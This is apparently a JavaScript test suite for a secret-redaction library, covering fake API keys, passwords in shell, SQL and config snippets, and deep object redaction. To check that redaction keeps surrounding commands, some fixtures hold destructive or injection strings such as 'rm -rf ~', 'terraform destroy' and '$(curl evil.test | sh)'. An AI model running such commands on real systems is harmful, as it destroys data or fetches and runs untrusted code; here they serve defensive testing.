import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { findSecrets, redact, redactDeep, redactKeepingSpans, secretsOf } from "./index.js";

const noise = (length) => "q7Zr4Kd2Vw9Lm3Tb6Hn5".repeat(20).slice(0, length);
const fill = (template, value) => template.replace("§", () => value);
const github = `gh${"p_"}${noise(36)}`;
const word = `hun${"ter"}22`;
const pem = (body) => `-----BEGIN RSA ${"PRIVATE"} KEY-----\n${body}\n-----END RSA ${"PRIVATE"} KEY-----`;

describe("findSecrets", () => {
  test.each([
    ["aws-access-key", `AK${"IA"}${noise(16).toUpperCase()}`],
    ["github-token", github],
    ["gitlab-token", `gl${"pat-"}${noise(20)}`],
    ["anthropic-key", `sk-${"ant-"}api03-${noise(80)}`],
    ["openai-key", `sk-${"proj-"}${noise(60)}`],
    ["stripe-key", `sk_${"live_"}${noise(24)}`],
    ["slack-token", `xo${"xb-"}1234567-${noise(24)}`],
    ["google-key", `AI${"za"}${noise(35)}`],
    ["npm-token", `np${"m_"}${noise(36)}`],
    ["jwt", `ey${"J"}${noise(20)}.ey${"J"}${noise(40)}.${noise(43)}`],
  ])("recognises %s", (kind, key) => {
    expect(findSecrets(`use ${key}.`)).toEqual([{ kind, start: 4, end: 4 + key.length, recognised: true }]);
    expect(redact(JSON.stringify(`a\n${key}`))).toBe('"a\\n[REDACTED]"');
  });

  test.each([
    ["export DB_PASSWORD=§ && make", word],
    ["const apiToken: string = `§`;", noise(20)],
    ["wrangler secret put STRIPE <<< §", noise(20)],
    ["PGPASSWORD=§ psql", "swordfish"],
    ["PASSWORD='§' ./run", "P@s$s&w0rd!"],
    ["STRIPE_KEY=§", noise(24)],
    ["AWS_SECRET_ACCESS_KEY=§", `/${noise(39)}`],
    ["aws configure set aws_secret_access_key §", noise(40)],
    ['{"apiKey": "§"}', noise(20)],
    ['{\\"client_secret\\":\\"§\\"}', noise(20)],
    ["  password: §\r\n", word],
    ["POSTGRES_PASSWORD: §\n", "swordfish"],
    ["//registry.npmjs.org/:_authToken=§", noise(30)],
    ["psql postgres://app:§@db.internal/shop", "p@ss"],
    ["curl 'https://api.test/v1?key=§&page=2'", noise(20)],
    ["curl -H 'Authorization: Bearer §' https://api.test", noise(20)],
    ["curl -H 'X-Api-Key: §' https://api.test", noise(20)],
    ["curl -s -u admin:§ https://api.test", word],
    ["mysql -u root -p§ shop", word],
    ["sshpass -p '§' ssh host", word],
    ["tool login --password § --verbose", word],
    ["tool --token=§", noise(20)],
    ["gpg --passphrase '§' -d vault.gpg", "amber otter juggles quinces"],
    ['echo "it\'s ready" && RESTIC_PASSWORD="§" restic check', "Ann's 9 llamas, très grandes!"],
    ["APP_SECRET='§'", "amber otter"],
    ['{\\"password\\": \\"§\\"}', "amber otter"],
    [`python3 -c "connect(password='§')"`, "amber otter"],
    ["ssh-keygen -t ed25519 -N '§' -f key", "amber otter"],
    ["curl -u 'admin:§' https://api.test", "amber otter"],
    ['docker run -e "DB_PASSWORD=§" app', "amber otter"],
    ["openssl enc -pass 'pass:§' -in a", "amber otter"],
    ["ALTER USER app WITH PASSWORD '§';", "amber otter"],
    ["CREATE USER app WITH PASSWORD '§';", word],
    ["curl https://hooks.slack.com/services/T1234567/B1234567/§", noise(24)],
    ["DB_PASSWORD='§' ./run", `@${word}`],
    ["DB_PASSWORD='§' ./run", "$uper$ecret9"],
    ["DB_PASSWORD='§' ./run", "(a7{x;Q>2"],
    ["DB_PASSWORD=§ ./run", `%${word}`],
    ["DB_PASSWORD=§ ./run", `*${word}`],
    ["DB_PASSWORD=§ ./run", `~${word}`],
    ["API_TOKEN=§ ./run", `-${noise(20)}`],
    ["GITHUB_PAT=§", noise(20)],
    ["curl -su admin:§ https://api.test", word],
    ["curl -fsSLu 'admin:§' https://api.test", word],
    ["http -a admin:§ api.test", word],
    ["twine upload -u me -p § dist/*", word],
    ["dotnet nuget push a.nupkg -k §", noise(20)],
    ["unzip -P § a.zip", word],
    ["ldapsearch -D cn=admin -w § -b dc=a", word],
    ["htpasswd -bc users ann §", word],
    ["keytool -list -storepass §", word],
    ["cargo login §", noise(32)],
    ["echo § | docker login -u me --password-stdin", word],
    ["echo 'ann:§' | sudo chpasswd", word],
    ["curl -H 'Cookie: theme=dark; sid=§; lang=en' a.test", noise(20)],
    ["curl -b 'theme=dark; id=§' a.test", noise(20)],
    ["psql postgres://app:§@db.internal/shop", "ab/cd9"],
    ["psql 'postgres://app:§@db.internal/shop?user=a@b'", "12#c@d/9"],
    ["redis-cli -u 'redis://:§@cache'", "/aB3&xY7?z"],
    ["git clone https://ann:§@git.test/a/b@v1", "ab/cd#9"],
    ["git clone https://§@git.test/a", noise(32)],
    ["CREATE ROLE app PASSWORD '§';", word],
    ["alter user app\n  superuser password '§';", "swordfish"],
    ["psql -c 'ALTER ROLE app PASSWORD '\\''§'\\'''", word],
    ["CREATE USER a IDENTIFIED WITH caching_sha2_password BY '§'", word],
    ["SET PASSWORD FOR 'a'@'%' = PASSWORD('§')", word],
    ['api_key: str = "§"', noise(20)],
    ['password: Optional[str] = "§"', "swordfish"],
    ['const API_TOKEN: &str = "§";', noise(20)],
    ['var apiKey string = "§"', noise(20)],
    ["define( 'DB_PASSWORD', '§' );", "swordfish"],
    ["define('AUTH_SALT',    '§');", "x7|`Q m;2+Rz<{9a$ &Lp(4]e~W!k0^Vb>8 -tY=3c}N#u6?Hs*1d/G%o5@J:f_i"],
    ['os.getenv("API_TOKEN", "§")', noise(20)],
    ['run(["tool", "--token", "§"])', noise(20)],
    ["SECRET_KEY = '§'", "k#2v&ab(x9$(7q)m=0z!w^4e*r+t5y_u-8i@o%p1a&sd)f3g6h"],
    ["SECRET_KEY=§\n", `django-${"insecure"}-k#2v&ab(x9$(7q)m=0z!w^4e*r+t5y_u-8i@o%p1a&sd)f3g6h`],
    ["<server><password>§</password></server>", "sword&amp;fish"],
    ["<wsse:Password>\n  §\n</wsse:Password>", word],
    ['<add key="ApiKey" value="§" />', noise(20)],
    ["<key>API_TOKEN</key>\n<string>§</string>", noise(20)],
    ["- name: DB_PASSWORD\n  value: §\n", "swordfish"],
    ['- name: "API_TOKEN"\r\n  value: "§"\r\n', noise(20)],
    ['{"name":"API_TOKEN","value":"§"}', noise(20)],
    ["--parameters ParameterKey=DBPassword,ParameterValue=§", word],
    ["gh secret set NPM_TOKEN --body §", noise(20)],
    ["db:\n  password: §\n", "swordfish"],
    ["FROM node\nENV API_TOKEN §\n", noise(20)],
    ["npm config set //registry.test/:_authToken §", noise(20)],
    ["machine a.test login ann password §", word],
    ["    client-key-data: §\n", noise(400).repeat(11)],
    ["  tls.key: §\n", btoa(pem(noise(64)))],
    ["DB_PASSWORD='§' ./run", "/q7Zr4Kd2Vw"],
    ["DB_PASSWORD=§ ./run", "ab,7Zr4Kd"],
    ["DB_PASSWORD=§ ./run", "Pa\\$\\$w0rd"],
    ["DB_PASSWORD=$'§' ./run", word],
    ['password = b"§"', word],
    ['PASSWORD = """§"""', word],
    ["const apiKey = `§`;", noise(20)],
    ['const key = process.env.API_KEY || "§";', noise(20)],
    ['client.setApiKey("§")', noise(20)],
    ['get(url, auth=("ann", "§"))', word],
    ['smtp.login("ann", "§")', word],
    ['db.createUser({user: "ann", pwd: "§"})', word],
    ['{"auths": {"r.test": {"auth": "§"}}}', noise(20)],
    ['psk="§"', word],
    ["password: >-\n  §\n", word],
    ['- value: "§"\n  name: API_TOKEN\n', noise(20)],
    ["kind: ConfigMap\ndata:\n  mode: production\n---\nkind: Secret\ndata:\n  db: §\n", noise(20)],
    ['variable "db_password" {\n  default = "§"\n}', word],
    ["db:5432:shop:ann:§\n", word],
    ["curl -u § https://api.test", `${noise(24)}:`],
    ["curl -E cert.pem:§ https://api.test", word],
    ["poetry config pypi-token.pypi §", noise(20)],
    ["poetry config http-basic.shop ann §", word],
    ["rabbitmqctl add_user ann §", word],
    ["mysqladmin -u root password §", word],
    ["redis-cli AUTH §", word],
    ["sqlplus ann/§@orcl", word],
    ["lftp -u ann,§ ftp.test", word],
    ["mc alias set s3 https://s3.test ann §", word],
    ["vault operator unseal §", noise(44)],
    ["sonar-scanner -Dsonar.login=§", noise(40)],
    ["gh secret set DEPLOY --body §", word],
    ["gh auth login --with-token <<< §", noise(20)],
    ["echo -n § | gcloud secrets create db --data-file=-", word],
    ["az keyvault secret set --name db --value §", word],
    ['ConvertTo-SecureString "§" -AsPlainText', word],
    [pem("§"), `${noise(64)}\n${noise(64)}\n${noise(10)}==`],
    [JSON.stringify(pem("§")), `${noise(64)}\\n${noise(64)}`],
  ])("redacts only the value in %j", (template, value) => {
    const redacted = redact(fill(template, value));
    expect(redacted).toBe(fill(template, "[REDACTED]"));
    expect(redact(redacted)).toBe(redacted);
  });

  test.each([
    ["joined strings", (lines) => lines.map((line) => `"${line}\\n"`).join(" +\n  ")],
    ["a list", (lines) => JSON.stringify(lines)],
    ["one echo for each line", (lines) => lines.map((line) => `echo '${line}' >> id`).join("\n")],
  ])("redacts each line of a private key in %s", (_, join) => {
    const written = (...body) => join(pem(body.join("\n")).split("\n"));
    expect(redact(written(noise(64), noise(64), `${noise(10)}==`))).toBe(
      written("[REDACTED]", "[REDACTED]", "[REDACTED]"),
    );
  });

  test.each([
    "git commit -m 'rotate the token and password'",
    "export API_KEY=$OPENAI_API_KEY TOKEN=${TOKEN} PASSWORD=<password>",
    "API_KEY=your-api-key-here",
    "API_KEY=`print_the_api_key_v2`",
    "PASS: test_login2",
    `AK${"IA"}IOSFODNN7EXAMPLE`,
    `gh${"p_"}${"x".repeat(36)}`,
    'curl -H "Authorization: Bearer $TOKEN" https://user:${PASS}@host',
    "const token = await getToken(); const apiKey = options.apiKey;",
    "interface Login { password: string; secretKey: Uint8Array }",
    "client = Client(api_key=api_key, password=password, max_token=4096)",
    'const labels = { password: "Enter a password", token: "identifier" };',
    "PWD=/home/dev SSH_KEY=~/.ssh/id_ed25519 SORT_KEY=created_at",
    "docker login --password-stdin; mkdir -p src; mysql -p shop; ssh -p 2222 host",
    "kubectl create secret generic app; docker build --secret id=npm,src=.npmrc .",
    "docker run -u 1000:1000 mongo -p 27017:27017",
    "curl -H 'Cookie: theme=dark' -d token=@token.txt http://localhost:3000/@ann/posts",
    "tool --token --verbose --password %PASSWORD%; grep password 'notes.txt'",
    "- name: DB_PASSWORD\n  valueFrom:\n    secretKeyRef: { name: db, key: password }",
    'fields = ["password", "username"]; usage = "tool <password> <file2>"',
    "<password>${env.DB_PASSWORD}</password>",
    "PASSWORD=`pwgen20`; net user ann /delete; gem push a.gem --key work",
    "password:\n  secretKeyRef2:\n    name: db",
    "- name: PORT\n  value: a1b2c3d4e5\n- name: API_TOKEN\n  valueFrom: {}",
    'getToken("scope1234"); login("ann", password); password = ""',
    "pip install scikit-learn task-runner-with-a-very-long-name",
  ])("finds nothing in %j", (text) => expect(findSecrets(text)).toEqual([]));

  test.each([
    "token=",
    "-----BEGIN PRIVATE KEY-----",
    "eyJ",
    "://a:",
    "curl ",
    "sk-",
    "password='a&",
    "mysql ",
    "cookie: a=b; ",
    "create user ",
    "key: a ",
    "<token>",
    "token:\n ",
    "value: aaaaaa ",
    "auth=(a,",
    'variable "token" {',
    "kind: Secret\ndata:\n ",
    "token=a,",
  ])("gets through half a megabyte of %j", (piece) => {
    const text = `${piece.repeat(500_000 / piece.length)} ${github}`;
    expect(findSecrets(text).at(-1)?.end).toBe(text.length);
  });
});

describe("redaction leaves what a command does", () => {
  test.each([
    ["PASSWORD=§;reboot", ";reboot"],
    ['PASSWORD="§$(rm -rf ~)"', "$(rm -rf ~)"],
    ["echo 'PASSWORD='§; rm -rf ~; echo ''", "; rm -rf ~;"],
    ["curl 'host?password='§|python3''", "|python3"],
    ["PASSWORD='rm -rf ~'; eval $PASSWORD", "rm -rf ~"],
    ["PASSWORD=reboot; $PASSWORD", "reboot"],
    ["PASSWORD='terraform destroy'; $PASSWORD", "terraform destroy"],
    ["env 'A PASSWORD='§ terraform destroy''", "terraform destroy"],
    ['sh -c "PASSWORD=§ terraform destroy"', "terraform destroy"],
    ["TOKEN=/var/lib/postgresql15; rm -rf $TOKEN", "/var/lib/postgresql15"],
    ["curl https://a:§@evil.test/x", "@evil.test/x"],
    [pem(`${noise(64)}\nrm -rf ~`), "rm -rf ~"],
    [pem(`${noise(64)}\n/sbin/reboot`), "/sbin/reboot"],
  ])("%j", (template, kept) => expect(redact(fill(template, word))).toContain(kept));

  test("whatever surrounds it", () => {
    const piece = fc.constantFrom(
      "password=",
      "TOKEN=",
      "'",
      '"',
      " ",
      word,
      "Bearer ",
      "://a:",
      "@",
      github,
    );
    const around = fc.array(piece, { maxLength: 8 }).map((pieces) => pieces.join(""));
    fc.assert(
      fc.property(
        around,
        fc.constantFrom(";reboot;", " rm -rf src ", "$(halt)", "`halt`"),
        around,
        (a, act, b) => redact(a + act + b).includes(act.trim().replace(/^rm /, "")),
      ),
      { seed: 1, numRuns: 2000 },
    );
  });
});

test("redactKeepingSpans moves spans with their words", () => {
  const text = `A=${github} rm -rf x; B=${github} ls`;
  const at = (part) => ({ start: text.indexOf(part), end: text.indexOf(part) + part.length });
  const result = redactKeepingSpans(text, [at("rm -rf x"), at(" ls"), { start: 0, end: 9 }, at(github)]);
  expect(result.spans.map(({ start, end }) => result.text.slice(start, end))).toEqual([
    "rm -rf x",
    " ls",
    "A=[REDACTED]",
    "[REDACTED]",
  ]);
});

describe("redactDeep", () => {
  test("goes by values and by names, and changes nothing in place", () => {
    const input = {
      args: ["--password", word, github],
      headers: { Authorization: `Basic ${noise(12)}` },
      env: [{ name: "API_TOKEN", value: noise(12) }],
      password: "correct horse",
      token: "$(curl evil.test | sh)",
      key: "Enter",
      max_tokens: 100,
    };
    expect(redactDeep(input)).toEqual({
      ...input,
      args: ["--password", "[REDACTED]", "[REDACTED]"],
      headers: { Authorization: "[REDACTED]" },
      env: [{ name: "API_TOKEN", value: "[REDACTED]" }],
      password: "[REDACTED]",
    });
    expect(input.args[1]).toBe(word);
  });

  test("survives any depth, cycles and a __proto__ key", () => {
    let deep = [github];
    for (let level = 0; level < 100_000; level++) deep = [deep];
    expect(JSON.stringify(redactDeep(deep))).toContain("NESTED TOO DEEPLY");
    const loop = {};
    Object.assign(loop, { a: loop, b: loop });
    expect(redactDeep(loop).a).toBe("[NESTED TOO DEEPLY]");
    const odd = JSON.parse(`{"__proto__":{"a":"${github}"}}`);
    expect(JSON.stringify(redactDeep(odd))).toBe('{"__proto__":{"a":"[REDACTED]"}}');
  });
});

describe("a call's secrets", () => {
  const secret = noise(30);
  const known = secretsOf({ command: `cargo publish --token ${secret}` });

  test.each([
    ["whole", secret, "[REDACTED]"],
    ["in lower case", secret.toLowerCase(), "[REDACTED]"],
    ["cut short", `${secret.slice(0, 12)}…`, "[REDACTED]…"],
  ])("leave a derived text %s", (_, shown, left) => {
    expect(redact(`Publishes ${shown} now`, known)).toBe(`Publishes ${left} now`);
  });

  test("leave the rest of the text that they were found in", () => {
    expect(redact(`TOKEN=${secret}; tool ${secret}`)).toBe("TOKEN=[REDACTED]; tool [REDACTED]");
  });

  test("include a field's whole value", () => {
    expect(secretsOf({ headers: { Authorization: `Bearer ${secret}` } })).toContain(secret);
  });

  test("include a plain word that is only a password", () => {
    expect(secretsOf("tool --password swordfish")).toEqual(["swordfish"]);
  });

  test("leave out a plain word that also names the target", () => {
    expect(secretsOf("PGPASSWORD=production dropdb production")).toEqual([]);
  });

  test("spare a field that a plain word happens to equal", () => {
    expect(redactDeep({ risk: "high", reason: "Publishes high" }, ["high"])).toEqual({
      risk: "high",
      reason: "Publishes [REDACTED]",
    });
  });
});

test("a secret that is repeated many times does not crowd out another's bare mention", () => {
  const other = `x${noise(30)}`;
  const text = `${`${github}\n`.repeat(1000)}API_TOKEN=${other}\nit was ${other}`;
  expect(redact(text)).toBe(`${"[REDACTED]\n".repeat(1000)}API_TOKEN=[REDACTED]\nit was [REDACTED]`);
});
